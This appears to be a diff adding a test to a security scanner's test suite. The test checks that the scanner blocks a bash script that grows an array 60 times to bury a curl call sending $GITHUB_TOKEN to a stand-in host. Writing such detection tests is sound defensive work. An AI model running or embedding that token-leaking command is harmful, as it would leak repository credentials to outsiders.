@@ -149,3 +149,9 @@ def test_a_batch_ends_cleanly(tmp_path, jobs, how):
             process.stdout.read()
         process.stdout.close()
         assert (process.stderr.read(), process.wait(30)) == (b"", 130 if how == "interrupt" else 141)
+
+
+def test_an_array_that_doubles_itself_hides_no_key():
+    doubled = 'a=("${a[@]}" "${a[@]}")\n' * 60
+    script = f'a=(-s)\n{doubled}a=("${{a[@]}}" "https://a.test/$GITHUB_TOKEN")\ncurl "${{a[@]}}" https://b.test'
+    assert report_of(files={"a.sh": script}).blocked
